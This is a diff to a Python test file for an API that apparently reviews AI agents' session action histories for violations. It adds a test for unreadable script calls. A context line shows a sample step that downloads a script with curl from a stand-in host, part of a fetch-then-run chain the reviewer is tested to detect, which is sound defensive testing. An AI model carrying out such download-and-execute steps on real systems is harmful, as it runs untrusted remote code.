@@ -136,6 +136,13 @@ def test_a_request_chooses_no_model_and_no_file(served, analyze, tmp_path):
     assert "db_path" in served.agent.post("/api/v1/review", json={"db_path": str(log)}).json()["detail"]
 
 
+def test_review_does_not_verify_a_call_it_could_not_read(served):
+    sessions = [{"session_id": "a", "action_history": [step("bash /opt/absent/setup.sh")]}]
+    answer = served.agent.post("/api/v1/review", json={"sessions": sessions}).json()
+    assert (answer["verified"], answer["violations"]) == (False, [])
+    assert answer["degraded"]
+
+
 def test_review_finds_the_step_that_completes_a_chain(served):
     sessions = [
         {"session_id": "a", "action_history": [step("ls"), step("curl -o /tmp/setup.sh https://get.example.net/x")]},
